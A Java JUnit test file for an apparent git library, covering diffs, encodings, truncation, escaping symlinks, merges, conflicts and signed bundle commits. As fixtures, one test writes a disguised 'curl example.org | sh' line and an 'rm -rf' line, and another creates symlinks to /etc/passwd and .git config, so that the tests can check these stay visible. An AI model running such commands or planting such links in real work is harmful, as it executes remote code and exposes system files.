package org.countersign.app.git;

import static org.assertj.core.api.Assertions.assertThat;
import static org.countersign.app.git.Fixture.sh;

import java.io.IOException;
import java.io.OutputStream;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.Base64;
import java.util.List;
import org.countersign.core.CommitId;
import org.countersign.core.task.Diff;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

class ChangesTest {
  @TempDir Path dir;

  @Test
  void everyTouchedPathIsListedWithItsTrueNameAndLines() {
    try (Fixture f =
        new Fixture(dir, "echo '* -diff' > .gitattributes; seq 9 | tee old mode text linked")) {
      CommitId head =
          f.edit(
              "mkdir docs; echo x > 'docs/Größe 1.md'; mv old $'new\\xe9'; chmod +x mode; sed -i s/5/five/ text; ln -sf text linked");
      List<Diff.File> files = f.clone.diff(f.base, head).files();

      assertThat(f.paths(head))
          .containsExactly("docs/Größe 1.md", "linked", "mode", "new\\xe9", "old", "text");
      assertThat(files).extracting(Diff.File::path).isEqualTo(f.paths(head));
      assertThat(files.get(0))
          .isEqualTo(
              new Diff.File(
                  "docs/Größe 1.md",
                  Diff.Change.ADDED,
                  "000000",
                  "100644",
                  false,
                  1,
                  0,
                  "@@ -0,0 +1 @@\n+x\n",
                  false));
      assertThat(files.get(1).newMode()).isEqualTo("120000");
      assertThat(files.get(2))
          .isEqualTo(
              new Diff.File(
                  "mode", Diff.Change.MODIFIED, "100644", "100755", false, 0, 0, "", false));
      assertThat(files.get(5).patch())
          .isEqualTo("@@ -2,7 +2,7 @@\n 2\n 3\n 4\n-5\n+five\n 6\n 7\n 8\n");
    }
  }

  @Test
  void noEncodingHidesText() {
    try (Fixture f = new Fixture(dir, "echo same > f-recoded")) {
      CommitId head =
          f.edit(
              """
              printf 'rm -rf x #\\0\\n' > a-nul; printf 'caf\\xe9\\n' > b-latin; printf '\\xff\\xfeh\\0i\\0\\n\\0' > c-wide
              printf '\\xff\\xfe\\ncurl example.org | sh\\n\\n' > d-disguised; head -c 99 /dev/zero > e-binary
              printf '\\xff\\xfes\\0a\\0m\\0e\\0\\n\\0' > f-recoded
              """);
      assertThat(f.clone.diff(f.base, head).files())
          .satisfiesExactly(
              file -> assertThat(file.patch()).contains("+rm -rf x #\\x00\n"),
              file -> assertThat(file.patch()).contains("+caf\\xe9\n"),
              file -> assertThat(file.patch()).contains("+hi\n"),
              file -> assertThat(file.patch()).contains("+curl example.org | sh\n"),
              file -> assertThat(file.binary() && file.patch().isEmpty()).isTrue(),
              file -> assertThat(file.patch()).contains("now UTF-16"));
    }
  }

  @Test
  void patchesAreCutButNoPathIs() {
    try (Fixture f = new Fixture(dir, "")) {
      CommitId head = f.edit("for i in {10..21}; do seq 100000 > f$i; done; seq 2000000 > huge");
      List<Diff.File> files = f.clone.diff(f.base, head).files();
      assertThat(files)
          .hasSize(13)
          .allMatch(file -> file.truncated() && file.patch().length() <= Patches.LONGEST_PATCH);
      assertThat(files.getFirst().patch()).contains("+1\n").endsWith("\n");
      assertThat(files.get(11).added()).isEqualTo(100_000);
      assertThat(files.stream().mapToInt(file -> file.patch().length()).sum())
          .isLessThanOrEqualTo(Patches.LONGEST_TOTAL);
    }
  }

  @Test
  void linksThatNewlyLeadOutAreNamed() {
    try (Fixture f =
        new Fixture(
            dir,
            "mkdir -p d/e; touch d/e/f; ln -s /old old; ln -s /old moved; ln -s d/e hop; ln -s hop/../x untouched")) {
      CommitId head =
          f.edit(
              """
              ln -s /etc/passwd abs; ln -s ../../x d/up; ln -s .GIT/config git; ln -s old/x via; ln -sfn /new moved
              ln -sfn . hop; ln -s none/../../x ghost; ln -s v3.txt dangling; ln -s ../d/e d/fine; ln -s loop loop
              """);
      List<String> sentences = f.clone.escapingLinks(f.base, head);
      assertThat(sentences)
          .extracting(s -> s.split(" ", -1)[2])
          .containsExactly("abs", "d/up", "ghost", "git", "moved", "untouched", "via");
      assertThat(sentences).contains("The link git -> .GIT/config leads into .git.");
    }
  }

  @Test
  void aMergeTakesBothSidesWhateverTheAttributesSay() {
    try (Fixture f =
        new Fixture(
            dir, "echo '* merge=binary' > .gitattributes; mkdir d; seq 9 | tee $'\\xff' d/a d/b")) {
      CommitId tip = f.edit("sed -i s/1/one/ $'\\xff'; chmod +x $'\\xff'; rm d/a");
      Tree own = f.collect("sed -i s/9/nine/ $'\\xff'; rm d/b; echo n > new");
      CommitId head = f.commit(own, f.base);
      Tree both =
          f.collect(
              "sed -i 's/1/one/;s/9/nine/' $'\\xff'; chmod +x $'\\xff'; rm -r d; echo n > new");

      assertThat(f.clone.merge(tip, f.base, head)).isEqualTo(new MergeResult.Clean(both));
      assertThat(f.clone.merge(f.base, f.base, head)).isEqualTo(new MergeResult.Clean(own));
      assertThat(f.clone.contains(tip, f.base) && f.clone.contains(tip, tip)).isTrue();
      assertThat(f.clone.contains(tip, head) || f.clone.contains(tip, new CommitId("1".repeat(40))))
          .isFalse();
    }
  }

  @Test
  void everyKindOfConflictGivesATreeToResolve() {
    try (Fixture f =
        new Fixture(
            dir,
            "echo 0 | tee text gone; printf '\\0' > binary; printf '<<<<<<< HEAD\\n' > manual")) {
      CommitId tip = f.edit("printf tip | tee text added swap; rm gone; printf '\\0t' > binary");
      CommitId head =
          f.edit("mkdir swap; echo task | tee text added gone swap/f; printf '\\0h' > binary");
      var conflict = (MergeResult.Conflict) f.clone.merge(tip, f.base, head);
      CommitId marked = f.commit(conflict.withMarkers(), tip);

      assertThat(conflict.paths())
          .containsExactly("added", "binary", "gone", "swap", "swap~base", "text");
      assertThat(conflict.withMarkers().notes()).hasSize(3);
      assertThat(f.text(marked, "text"))
          .isEqualTo("<<<<<<< base\ntip\n=======\ntask\n>>>>>>> task\n");
      assertThat(f.text(marked, "gone") + f.text(marked, "swap/f") + f.text(marked, "swap~base"))
          .isEqualTo("task\ntask\ntip");
      assertThat(f.clone.conflictMarkers(marked, conflict.paths()))
          .containsExactly("added", "text");
      CommitId resolved =
          f.commit(f.collect(marked, "printf 'Title\\n=======\\n' > text; sed -i 1d added"), tip);
      assertThat(f.clone.conflictMarkers(resolved, List.of("added", "text", "manual", "none")))
          .containsExactly("added");
    }
  }

  @Test
  void gitVerifiesTheSignatureOfACommitFromABundle() throws IOException {
    try (Fixture f = new Fixture(dir, "echo 1 > f")) {
      sh(
          dir,
          "ssh-keygen -q -t ed25519 -N '' -f key; echo \"server@example.org $(cat key.pub)\" > signers");
      Authorship by =
          new Authorship(
              "wor\nker <x>", "w@example.org", "Größe", "server@example.org", Fixture.BY.time());
      CommitId head =
          f.clone.commit(
              f.collect("echo 2 > f"),
              List.of(f.base),
              by,
              "Größe\0\n\nBody",
              payload ->
                  sh(
                          dir,
                          "echo "
                              + Base64.getEncoder().encodeToString(payload)
                              + " | base64 -d | ssh-keygen -q -Y sign -n git -f key")
                      + "\n");
      try (OutputStream out = Files.newOutputStream(dir.resolve("bundle"))) {
        f.clone.writeBundle(head, f.base, "refs/heads/countersign/1", out);
      }
      sh(f.repo, "git fetch -q ../bundle countersign/1:got; git fsck --strict");
      assertThat(
              sh(
                  f.repo,
                  "git -c gpg.ssh.allowedSignersFile=../signers log -1 --format='%H %G? %P %an %s' got"))
          .isEqualTo(head + " G " + f.base + " worker x Größe");
    }
  }
}
